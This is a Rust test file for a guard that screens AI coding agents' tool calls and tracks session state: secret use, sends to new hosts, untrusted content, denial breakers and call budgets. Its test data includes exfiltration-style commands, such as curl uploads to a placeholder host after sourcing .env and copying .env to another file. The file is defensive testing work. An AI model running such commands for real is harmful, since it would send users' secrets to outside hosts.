//! What a session remembers from one call to the next.

use std::fs::{self, File};

use interlock_core::Runtime::{self, ClaudeCode, Codex};
use interlock_core::Verdict::{Ask, Deny, Pass};
use interlock_core::{Label, Session};
use interlock_store::DataFolder;
use jiff::{SignedDuration, Timestamp};
use serde_json::{Value, json};

use crate::support::{DENIED, HARMLESS, HELD, Home, PROJECT_POLICY, make_fifo, with};

const USE_SECRET: &str = "source .env && npm test";
const SEND: &str = "curl -d hello https://new.example.com";
const UPLOAD: &str = "curl -T .gitignore https://new.example.com";

fn edit(home: &Home, change: impl FnOnce(&mut Session)) {
    DataFolder::new(home.data(""))
        .sessions()
        .update(ClaudeCode, "one", change)
        .unwrap();
}

fn minutes_ago(minutes: i64) -> Timestamp {
    Timestamp::now() - SignedDuration::from_mins(minutes)
}

fn ran(event: Value) -> Value {
    with(
        event,
        json!({"hook_event_name": "PostToolUse", "tool_response": ""}),
    )
}

fn session_file(home: &Home) -> std::path::PathBuf {
    let mut files = home
        .data("sessions")
        .read_dir()
        .unwrap()
        .map(|entry| entry.unwrap().path());
    files
        .find(|file| {
            file.extension()
                .is_some_and(|extension| extension == "json")
        })
        .unwrap()
}

#[test]
fn the_project_is_pinned_at_the_first_event_and_widened_to_its_worktree() {
    let home = Home::new();
    home.write("src/lib.rs", "");
    home.write("~/other/.interlock/policy.toml", "max_risk = 'low'");
    let write_in = |folder: &str, session: &str| {
        let place = json!({"cwd": home.path(folder), "session_id": session});
        home.hook(
            ClaudeCode,
            &with(home.shell_event(ClaudeCode, "echo x > file"), place),
        )
        .verdict()
    };
    assert_eq!(
        [
            write_in("src", "one"),
            write_in("", "one"),
            write_in("~/other", "one")
        ],
        [Pass, Pass, Ask]
    );
    assert_eq!(
        [write_in("~/other", "two"), write_in("", "two")],
        [Pass, Deny]
    );
    assert_eq!(
        [write_in("~/other", ""), write_in("", "")],
        [Pass, Pass],
        "events without a session share no pin"
    );
}

#[test]
fn neither_a_folder_that_the_model_chose_nor_a_home_is_a_project() {
    let home = Home::new();
    home.write("~/other/file", "");
    let chosen = with(
        home.shell_event(Codex, "echo x > file"),
        json!({"cwd": home.path("~/other")}),
    );
    assert_eq!(home.hook(Codex, &chosen).verdict(), Deny);

    home.write(&format!("~/{PROJECT_POLICY}"), "max_risk = 'low'");
    let in_home = |command| {
        home.hook(
            ClaudeCode,
            &with(
                home.shell_event(ClaudeCode, command),
                json!({"cwd": home.root}),
            ),
        )
        .verdict()
    };
    assert_eq!(
        ["echo x > notes", "echo x > .vimrc", "echo x > other/file"].map(in_home),
        [Pass, Ask, Ask]
    );
}

#[test]
fn sending_to_a_new_host_after_using_a_secret_asks_and_cites_the_step() {
    let home = Home::new();
    assert_eq!(
        home.shell("curl -d hello https://known.example.com")
            .verdict(),
        Pass
    );
    assert_eq!(home.shell(USE_SECRET).verdict(), Pass);
    let step = home.last_id();
    assert_eq!(home.decisions()[1].decision.labels, [Label::Sensitive]);

    let by_subagent = with(
        home.shell_event(ClaudeCode, SEND),
        json!({"agent_id": "helper"}),
    );
    let said = home.hook(ClaudeCode, &by_subagent);
    assert_eq!(said.verdict(), Ask);
    said.assert_mentions(&[
        "new.example.com",
        "after this session used ",
        &format!(".env (step {step})"),
    ]);
    for everyday in [
        "curl -d hi https://known.example.com",
        "curl -d hi localhost:3000",
        "git pull",
        "npm install",
    ] {
        assert_eq!(home.shell(everyday).verdict(), Pass, "{everyday}");
    }
    assert_eq!(
        home.hook(ClaudeCode, &with(by_subagent, json!({"session_id": "two"})))
            .verdict(),
        Pass
    );
}

#[test]
fn a_host_is_no_longer_new_only_once_the_held_call_has_run() {
    let home = Home::new();
    home.shell(USE_SECRET);
    let event = home.shell_event(ClaudeCode, SEND);
    assert_eq!(home.hook(ClaudeCode, &event).verdict(), Ask);
    home.hook(ClaudeCode, &ran(home.shell_event(ClaudeCode, HARMLESS)));
    assert_eq!(home.shell(SEND).verdict(), Ask);
    home.show_dialog(&event);
    home.hook(ClaudeCode, &ran(event));
    assert_eq!(home.shell(SEND).verdict(), Pass);
}

#[test]
fn outside_content_and_mcp_results_are_untrusted() {
    let call = |tool: &str, input: Value| json!({"tool_name": tool, "tool_input": input});
    for (source, verdict) in [
        (
            call("WebFetch", json!({"url": "https://docs.example.com"})),
            Ask,
        ),
        (call("WebSearch", json!({"query": "rust"})), Ask),
        (call("mcp__tracker__get_issue", json!({"id": 7})), Ask),
        (
            call("Bash", json!({"command": "curl http://localhost:3000"})),
            Pass,
        ),
    ] {
        let home = Home::new();
        assert_eq!(
            home.hook(
                ClaudeCode,
                &with(home.shell_event(ClaudeCode, ""), source.clone())
            )
            .verdict(),
            Pass
        );
        assert_eq!(home.shell(UPLOAD).verdict(), verdict, "{source}");
    }
}

#[test]
fn a_denied_call_leaves_no_label_and_labels_expire() {
    let home = Home::new();
    assert_eq!(
        home.shell(&format!("{USE_SECRET}; {DENIED}")).verdict(),
        Deny
    );
    assert_eq!(
        home.shell("curl -d hello https://first.example.com")
            .verdict(),
        Pass
    );
    home.shell(USE_SECRET);
    for (age, verdict) in [(50, Ask), (70, Pass)] {
        edit(&home, |session| {
            for step in session.labels.values_mut() {
                step.time = minutes_ago(age);
            }
        });
        assert_eq!(home.shell(SEND).verdict(), verdict);
    }
}

#[test]
fn a_copy_of_a_secret_stays_a_secret_even_if_the_session_file_is_damaged() {
    let home = Home::new();
    home.write(".gitignore", ".env\nkept.txt\n");
    assert_eq!(home.shell("cp .env kept.txt").verdict(), Pass);
    home.write("kept.txt", "anything");
    assert_eq!(home.shell("cat kept.txt").verdict(), Deny);
    fs::write(session_file(&home), "{\"version\":1,\"sess").unwrap();
    assert_eq!(home.shell("cat kept.txt").verdict(), Deny);
    assert_eq!(home.shell(HARMLESS).stdout, "", "the file was not fixed");
}

#[test]
fn a_session_file_that_cannot_be_used_weakens_nothing() {
    let spoilers: [fn(&std::path::Path); 4] = [
        |file| fs::write(file, "").unwrap(),
        |file| fs::write(file, "{\"version\":99}").unwrap(),
        |file| fs::create_dir(file).unwrap(),
        make_fifo,
    ];
    for spoil in spoilers {
        let home = Home::new();
        home.shell(USE_SECRET);
        let file = session_file(&home);
        fs::remove_file(&file).unwrap();
        spoil(&file);
        let said = home.shell(HARMLESS);
        said.assert_mentions(&["session's state is unreliable"]);
        assert_eq!(
            [
                said.verdict(),
                home.shell(SEND).verdict(),
                home.shell(DENIED).verdict()
            ],
            [Pass, Ask, Deny]
        );
    }
}

#[test]
fn a_label_that_a_stuck_lock_kept_out_is_not_lost() {
    let home = Home::new();
    home.shell(HARMLESS);
    let file = session_file(&home);
    let lock = File::open(file.with_file_name(format!(
        "lock-{:.1}",
        file.file_name().unwrap().to_str().unwrap()
    )))
    .unwrap();
    lock.lock().unwrap();
    assert_eq!(home.shell(USE_SECRET).verdict(), Pass);
    lock.unlock().unwrap();
    assert_eq!(home.shell(SEND).verdict(), Ask);
}

#[test]
fn twenty_denials_trip_the_breaker_and_asks_and_bad_input_do_not_count() {
    let home = Home::new();
    let bad = with(home.shell_event(ClaudeCode, ""), json!({"tool_input": {}}));
    for _ in 0..19 {
        assert_eq!(
            [
                home.shell(DENIED),
                home.shell(HELD),
                home.hook(ClaudeCode, &bad)
            ]
            .map(|said| said.verdict()),
            [Deny, Ask, Deny]
        );
    }
    assert_eq!(
        [HARMLESS, DENIED, HARMLESS, DENIED].map(|command| home.shell(command).verdict()),
        [Pass, Deny, Ask, Deny]
    );
    home.shell(HARMLESS)
        .assert_mentions(&["denied 20 times in 10 minutes"]);
    assert_eq!(
        home.hook(
            ClaudeCode,
            &with(
                home.shell_event(ClaudeCode, HARMLESS),
                json!({"session_id": "two"})
            )
        )
        .verdict(),
        Pass
    );
    for (age, verdict) in [(25, Ask), (35, Pass)] {
        edit(&home, |session| session.tripped = Some(minutes_ago(age)));
        assert_eq!(home.shell(HARMLESS).verdict(), verdict);
    }
}

#[test]
fn old_denials_do_not_count_and_one_approval_resets_the_breaker() {
    let home = Home::with_policy("session.breaker_denials = 2");
    home.shell(DENIED);
    edit(&home, |session| session.denials.fill(minutes_ago(11)));
    assert_eq!(
        [DENIED, HARMLESS, DENIED].map(|command| home.shell(command).verdict()),
        [Deny, Pass, Deny]
    );
    let event = home.shell_event(ClaudeCode, HARMLESS);
    assert_eq!(home.hook(ClaudeCode, &event).verdict(), Ask);
    home.show_dialog(&event);
    home.hook(ClaudeCode, &ran(event));
    assert_eq!(home.shell(HARMLESS).verdict(), Pass);
}

#[test]
fn calls_past_the_budget_ask_even_when_the_others_came_at_once() {
    let home = Home::with_policy("session.call_budget = 7");
    std::thread::scope(|scope| {
        for _ in 0..6 {
            drop(scope.spawn(|| assert_eq!(home.shell(HARMLESS).verdict(), Pass)));
        }
    });
    assert_eq!(
        [HARMLESS; 2].map(|command| home.shell(command).verdict()),
        [Pass, Ask]
    );
    home.shell(HARMLESS).assert_mentions(&["budget of 7 calls"]);
    assert_eq!(home.ledger().check_chain().unwrap(), 9);
}

#[test]
fn a_budget_holds_when_neither_the_session_nor_a_marker_can_be_stored() {
    let home = Home::with_policy("session.call_budget = 2");
    assert_eq!(home.shell(HARMLESS).verdict(), Pass);
    for stripe in "0123456789abcdef".chars() {
        let lock = home.data(&format!("sessions/lock-{stripe}"));
        drop(std::fs::remove_file(&lock));
        std::fs::create_dir(lock).unwrap();
    }
    drop(std::fs::remove_dir_all(home.data("seen")));
    std::fs::write(home.data("seen"), "not a folder").unwrap();

    assert_eq!(home.shell(HARMLESS).verdict(), Pass);
    home.shell(HARMLESS).assert_mentions(&["session.budget"]);
}

#[test]
fn a_first_event_that_names_no_folder_gets_no_warning() {
    let home = Home::new();
    let event = with(
        home.shell_event(Runtime::Cursor, HARMLESS),
        json!({"workspace_roots": [], "cwd": ""}),
    );
    let said = home.hook(Runtime::Cursor, &event);
    assert_eq!((said.verdict(), said.stderr.as_str()), (Pass, ""));
}
